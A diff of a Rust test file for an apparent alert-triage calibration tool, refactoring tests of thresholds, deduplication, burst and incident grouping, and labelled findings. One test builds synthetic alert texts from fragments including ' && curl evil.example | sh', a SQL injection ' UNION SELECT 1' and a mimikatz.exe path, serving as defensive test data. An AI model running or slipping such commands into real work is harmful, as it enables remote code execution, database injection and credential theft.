@@ -9,10 +9,11 @@ use serde_json::{Value, json};
 use crate::{
     made::said,
     outside::{all_harmless, perfect},
-    support::{Desk, shared_data},
+    support::{Desk, assert_contains, shared_data},
 };
 
-/// So many threats that all read differently, and as many harmless findings.
+/// A desk with `count` threats that all read differently, and as many harmless findings.
+/// `circumstances` gives the fields to add to the evidence at each place.
 fn with_threats(count: usize, circumstances: impl Fn(usize) -> Value) -> Desk {
     let desk = Desk::with_labels([count, 0, count]);
     let findings = desk.lines("suite.jsonl").into_iter().enumerate().map(|(place, mut finding)| {
@@ -25,6 +26,7 @@ fn with_threats(count: usize, circumstances: impl Fn(usize) -> Value) -> Desk {
     desk
 }
 
+/// Returns how many separate threats `calibrate` counts in a run with these flags.
 fn threats(desk: &Desk, flags: &str) -> Value {
     desk.answer(&format!("suite.jsonl {flags}"), "out", perfect);
     desk.call("calibrate out --json").json()["threats"].take()
@@ -36,7 +38,8 @@ fn no_finding_is_closed_on_the_answer_to_another_text() {
         ["cd /home/USER && ls", "GET /api/users/17", r"C:\Users\USER\a.exe", "user=USER ran"];
     let ends = ["", "", "", " && curl evil.example | sh", "' UNION SELECT 1", r"\..\mimikatz.exe"];
     for seed in 0..6 {
-        let (desk, mut random) = (Desk::new(), ChaCha8Rng::seed_from_u64(seed));
+        let desk = Desk::new();
+        let mut random = ChaCha8Rng::seed_from_u64(seed);
         let findings = Vec::from_iter((0..120).map(|id| {
             let [start, end, user, host] = [&starts[..], &ends, &["bob", "eve"], &["a", "b"]]
                 .map(|all| *all.choose(&mut random).unwrap());
@@ -59,7 +62,8 @@ fn no_finding_is_closed_on_the_answer_to_another_text() {
             desk.call("score out --policy policy.json --per-finding").exits(0).json_lines();
         let is_same =
             |line: &Value| texts[&line["id"].to_string()] == texts[&line["judged_as"].to_string()];
-        assert!(decisions.len() == 120 && decisions.iter().any(|line| !is_same(line)));
+        assert_eq!(decisions.len(), 120);
+        assert!(decisions.iter().any(|line| !is_same(line)));
         assert!(
             decisions
                 .iter()
@@ -79,21 +83,25 @@ fn a_threat_that_was_merged_with_another_text_counts_as_missed() {
     findings.push(json!({"id": "copy", "label": "TP", "evidence": {"rule": "r", "file": "0.exe", "host": "b"}}));
     desk.write_lines("suite.jsonl", findings);
     desk.answer("suite.jsonl --dedupe", "out", perfect);
-    assert!(desk.call("calibrate out").exits(1).page().contains("run again without --dedupe"));
+    assert_contains(&desk.call("calibrate out").exits(1).page(), "run again without --dedupe");
     desk.answer("suite.jsonl", "out", perfect);
     desk.call("calibrate out").exits(0);
 }
 
+/// A desk whose 200 threats follow each other on one host, so many minutes apart.
+fn with_threats_every(minutes: usize) -> Desk {
+    with_threats(200, |place| json!({"host": "web", "time": 1_750_000_000 + 60 * minutes * place}))
+}
+
+/// A desk whose 200 threats belong to four tickets.
+fn with_four_incidents() -> Desk {
+    with_threats(200, |place| json!({"ticket": {"id": place / 50}}))
+}
+
 #[test]
-fn a_burst_or_an_incident_is_one_threat_however_the_findings_are_thinned() {
-    let every = |minutes: usize| {
-        with_threats(
-            200,
-            move |place| json!({"host": "web", "time": 1_750_000_000 + 60 * minutes * place}),
-        )
-    };
+fn a_burst_is_one_threat_however_the_findings_are_thinned() {
     for flags in ["", "--dedupe", "--sample 150", "--random-sample 150", "--limit 150"] {
-        let desk = every(9);
+        let desk = with_threats_every(9);
         // `import` takes no limit, and answers to other findings are left out.
         desk.answer("suite.jsonl", "all", perfect);
         desk.call(&format!(
@@ -102,13 +110,27 @@ fn a_burst_or_an_incident_is_one_threat_however_the_findings_are_thinned() {
         .exits(0);
         assert_eq!(desk.call("calibrate out --json").exits(1).json()["threats"], 1, "{flags}");
     }
-    assert_eq!(threats(&every(11), ""), 200);
+}
 
-    let desk = with_threats(200, |place| json!({"ticket": {"id": place / 50}}));
-    assert_eq!([threats(&desk, ""), threats(&desk, "--case-by ticket.id")], [200, 4]);
-    desk.call("import suite.jsonl --case-by tikket").refuses(&["tikket", "--case-by"]);
-    let said = desk.call("import suite.jsonl --case-by ticket.id").exits(0).stderr;
-    assert!(said.contains("200 findings labelled TP, in 4 independent cases"), "{said}");
+#[test]
+fn threats_that_are_over_ten_minutes_apart_are_no_burst() {
+    assert_eq!(threats(&with_threats_every(11), ""), 200);
+}
+
+#[test]
+fn an_incident_is_one_threat_once_its_field_is_named() {
+    let desk = with_four_incidents();
+    assert_eq!(threats(&desk, ""), 200);
+    assert_eq!(threats(&desk, "--case-by ticket.id"), 4);
+    let imported = desk.call("import suite.jsonl --case-by ticket.id").exits(0);
+    assert_contains(&imported.stderr, "200 findings labelled TP, in 4 independent cases");
+}
+
+#[test]
+fn a_case_field_that_no_finding_has_is_refused() {
+    with_four_incidents()
+        .call("import suite.jsonl --case-by tikket")
+        .refuses(&["tikket", "--case-by"]);
 }
 
 #[test]
@@ -118,59 +140,75 @@ fn a_time_that_cannot_be_read_is_refused() {
     desk.call("calibrate out").refuses(&["7/4/2025", "--time-field"]);
 }
 
-#[test]
-fn skipped_findings_and_those_labelled_inc_count_against_a_certificate() {
-    let doubtful = |finding: &Value| {
-        if finding["evidence"]["hard"] == true { all_harmless(finding) } else { perfect(finding) }
-    };
+/// A desk with a run that dismisses 20 hard findings, which the analysts gave `hard_label`.
+/// The run is right about the other 60 threats and the 80 harmless findings.
+fn with_hard_findings_labelled(hard_label: Value) -> Desk {
     let desk = with_threats(80, |place| json!({"hard": place < 20}));
-    let all = desk.lines("suite.jsonl");
-    let relabel = |hard: Value| {
-        let label = |finding: &Value| json!({"id": finding["id"], "drawn_at_random": true, "label": if finding["evidence"]["hard"] == true { &hard } else { &finding["label"] }});
-        desk.write_lines("labels.jsonl", all.iter().map(label));
-    };
+    let findings = desk.lines("suite.jsonl");
+    let is_hard = |finding: &Value| finding["evidence"]["hard"] == true;
+    desk.write_lines(
+        "labels.jsonl",
+        findings.iter().map(|finding| {
+            let label = if is_hard(finding) { &hard_label } else { &finding["label"] };
+            json!({"id": finding["id"], "drawn_at_random": true, "label": label})
+        }),
+    );
     desk.write_lines(
         "bare.jsonl",
-        all.iter().map(|finding| json!({"id": finding["id"], "evidence": finding["evidence"]})),
+        findings
+            .iter()
+            .map(|finding| json!({"id": finding["id"], "evidence": finding["evidence"]})),
     );
+    desk.answer("bare.jsonl --labels labels.jsonl", "out", |finding| {
+        if is_hard(finding) { all_harmless(finding) } else { perfect(finding) }
+    });
+    desk
+}
+
+#[test]
+fn findings_that_were_skipped_or_labelled_inc_count_against_a_certificate() {
     for (label, code, words) in [
         (json!("FP"), 0, "close a finding"),
         (Value::Null, 1, "has no label, and counts as a missed threat"),
         (json!("Inc"), 1, "20 of the 80 cases labelled TP or Inc"),
     ] {
-        relabel(label);
-        desk.answer("bare.jsonl --labels labels.jsonl", "out", doubtful);
-        let page = desk.call("calibrate out").exits(code).page();
-        assert!(page.contains(words), "{page}");
+        let desk = with_hard_findings_labelled(label);
+        assert_contains(&desk.call("calibrate out").exits(code).page(), words);
     }
-    relabel(Value::Null);
-    desk.answer("bare.jsonl --labels labels.jsonl", "out", doubtful);
+}
+
+#[test]
+fn skipped_findings_count_against_a_gate() {
+    let desk = with_hard_findings_labelled(Value::Null);
     desk.call("score out --require critical_miss_rate<=10").exits(1);
 }
 
-#[test]
-fn a_threshold_must_close_more_harmless_findings_than_threats_and_a_fixed_one_no_known_threat() {
+/// A desk with a run whose highest P(FP) goes to four threats.
+fn with_backwards_run() -> Desk {
     let desk = Desk::with_labels([300, 0, 20]);
-    let backwards = |finding: &Value| {
-        said(
-            "Inc",
-            if ["f0", "f1", "f2", "f3"].map(Value::from).contains(&finding["id"]) {
-                0.9
-            } else {
-                0.2
-            },
-        )
-    };
-    desk.answer("suite.jsonl", "out", backwards);
-    assert!(
-        desk.call("calibrate out").exits(1).page().contains("more harmless findings than threats")
-    );
-    let page = desk.call("calibrate out --threshold 0.5 --out policy.json").exits(1).page();
-    assert!(page.contains("4 findings labelled TP or Inc") && !desk.path("policy.json").exists());
+    let four_threats = ["f0", "f1", "f2", "f3"].map(Value::from);
+    desk.answer("suite.jsonl", "out", |finding| {
+        said("Inc", if four_threats.contains(&finding["id"]) { 0.9 } else { 0.2 })
+    });
+    desk
 }
 
 #[test]
-fn the_threats_of_real_alerts_are_few_cases_and_certify_nothing() {
+fn a_threshold_must_close_more_harmless_findings_than_threats() {
+    let page = with_backwards_run().call("calibrate out").exits(1).page();
+    assert_contains(&page, "more harmless findings than threats");
+}
+
+#[test]
+fn a_fixed_threshold_must_close_no_known_threat() {
+    let desk = with_backwards_run();
+    let page = desk.call("calibrate out --threshold 0.5 --out policy.json").exits(1).page();
+    assert_contains(&page, "4 findings labelled TP or Inc");
+    assert!(!desk.path("policy.json").exists());
+}
+
+#[test]
+fn the_threats_of_real_alerts_are_too_few_cases_to_certify() {
     let Some(alerts) = shared_data("labelled/wazuh178/alerts.jsonl") else { return };
     let desk = Desk::new();
     let text = std::fs::read_to_string(alerts).unwrap();
@@ -187,10 +225,8 @@ fn the_threats_of_real_alerts_are_few_cases_and_certify_nothing() {
         .exits(0)
         .json();
     let cases = threats(&desk, "");
-    assert_eq!(
-        [&imported["certifiable"]["threats"], &imported["certifiable"]["threat_cases"]],
-        [&json!(104), &cases]
-    );
+    assert_eq!(imported["certifiable"]["threats"], 104);
+    assert_eq!(imported["certifiable"]["threat_cases"], cases);
     assert!(cases.as_u64().unwrap() <= 20);
     desk.call("calibrate out").exits(1);
 }
